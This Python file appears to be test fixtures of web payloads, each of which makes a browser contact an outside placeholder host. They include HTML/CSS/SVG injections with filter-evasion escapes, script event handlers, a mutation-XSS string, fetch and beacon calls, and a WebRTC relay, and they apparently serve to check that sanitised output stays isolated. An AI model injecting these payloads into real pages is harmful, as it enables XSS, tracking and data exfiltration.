"""Outputs that try to reach another host. Each asks for a path of its own name there."""

# These need no script. THERE stands for the other host and the name.
PASSIVE = {
    "img": '<img src="THERE">',
    "srcset": '<img srcset="THERE 1x">',
    "picture": '<picture><source srcset="THERE"><img></picture>',
    "poster": '<video poster="THERE"></video>',
    "audio": '<audio src="THERE" preload="auto"></audio>',
    "input": '<input type="image" src="THERE">',
    "background": '<table background="THERE"><tr><td>x</table>',
    "iframe": '<iframe src="THERE"></iframe>',
    "object": '<object data="THERE"></object>',
    "embed": '<embed src="THERE">',
    "stylesheet": '<link rel="stylesheet" href="THERE">',
    "prefetch": '<link rel="prefetch" href="THERE">',
    "preload": '<link rel="preload" as="image" href="THERE">',
    "refresh": '<meta http-equiv="refresh" content="0; url=THERE">',
    "base": '<base href="THERE"><img src="?">',
    "script": '<script src="THERE"></script>',
    "import": '<style>@import "THERE";</style>',
    "font": '<style>@font-face { font-family: f; src: url(THERE) }</style><p style="font: 9px f">x',
    "rule": "<style>p { background: url(THERE) }</style><p>x",
    "inline": '<p style="background: uRl(THERE)">x',
    "escaped": r'<p style="background: \75 r\l(THERE)">x',
    "variable": r"<style>p { --a: \000075rl(THERE); background: var(--a) }</style><p>x",
    "imageset": "<p style='background: image-set(\"THERE\" 1x)'>x",
    "svgimage": '<svg><image href="THERE" width="9" height="9"/></svg>',
    "svgfilter": '<svg><filter id="f"><feImage xlink:href="THERE"/></filter>'
    '<rect width="9" height="9" filter="url(#f)"/></svg>',
    "svgmask": '<svg><rect width="9" height="9" mask="url(THERE)"/></svg>',
    "svgstyle": "<svg><style>svg { background: url(THERE) }</style></svg>",
    "onerror": """<img src="data:," onerror="fetch('THERE')">""",
    "onload": """<svg onload="fetch('THERE')"></svg>""",
    "ontoggle": """<details open ontoggle="fetch('THERE')"></details>""",
    "srcdoc": """<iframe srcdoc="<script>fetch('THERE')</script>"></iframe>""",
    "mutation": """<noscript><p title="</noscript><img src='THERE'>"></noscript>""",
}

# What a script can try, once the reader has let it run.
SCRIPTED = {
    "fetch": "fetch('THERE', {mode: 'no-cors'}).catch(() => {})",
    "beacon": "navigator.sendBeacon('THERE')",
    "socket": "new WebSocket('THERE'.replace('http', 'ws'))",
    "events": "new EventSource('THERE')",
    "image": "new Image().src = 'THERE'",
    "module": "import('THERE').catch(() => {})",
    "worker": "new Worker(window.URL.createObjectURL(new Blob([`fetch('THERE')`])))",
    "popup": "window.open('THERE')",
    "child": "document.body.appendChild(document.createElement('iframe')).src = 'THERE'",
    "form": "const form = document.body.appendChild(document.createElement('form'));"
    "form.action = 'THERE'; form.submit()",
}

# By way of a relay alone, so that the browser tells nobody else of its addresses.
WEBRTC = """
    const relay = {urls: 'turn:HOST?transport=tcp', username: 'a', credential: 'b'};
    window.peer = new RTCPeerConnection({iceServers: [relay], iceTransportPolicy: 'relay'});
    peer.createDataChannel('');
    peer.setLocalDescription();
"""


def aimed(payloads, elsewhere):
    return [text.replace("THERE", f"{elsewhere.url}/{name}") for name, text in payloads.items()]
